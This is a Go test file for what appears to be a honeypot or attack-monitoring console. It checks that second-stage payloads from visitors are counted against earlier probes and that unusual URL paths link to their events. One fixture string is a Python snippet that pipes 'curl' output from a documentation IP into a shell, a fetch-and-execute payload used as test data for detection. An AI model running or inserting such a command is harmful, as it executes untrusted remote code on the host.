package console

import (
	"strings"
	"testing"
	"time"
)

func TestASecondStageFollowsAProbeFromItsVisitor(t *testing.T) {
	s := newSite(t)
	for _, ip := range []string{"2001:db8::1", "203.0.113.1"} {
		s.save(overviewProbe, sentFrom(ip), aged(time.Minute))
	}
	for _, ip := range []string{"2001:db8::2", "2001:db8:0:1::1", "203.0.113.1", "203.0.113.2"} {
		s.save("import os\nos.system('curl http://198.51.100.9/a | sh')", sentFrom(ip))
	}
	if got := s.overview("1h").Sources; got.Sources != 5 || got.SecondStage != 4 || got.AfterProbe != 2 {
		t.Errorf("got %+v", got)
	}
}

func TestOddPathsLeadToTheirEvents(t *testing.T) {
	for _, path := range []string{"?x", "=a", "/a,b", strings.Repeat("=", 300), "/\xff", "=" + strings.Repeat("a", 300), "/" + strings.Repeat("é", 200)} {
		s := newSite(t)
		s.save("", strayTo(path))
		s.save("", strayTo("/other"), aged(3*oneDay))
		o := s.overview("1h")
		// JSON would mend the bytes
		paths, err := s.store.Parts().Rollups.StrayPaths(t.Context(), o.Since, o.Since, newsRows)
		s.check(err)
		var list struct{ Items []struct{} }
		if s.json(o.PathLink(paths[0]), &list); len(list.Items) != 1 {
			t.Errorf("the link of %q lists %d events", path, len(list.Items))
		}
	}
}
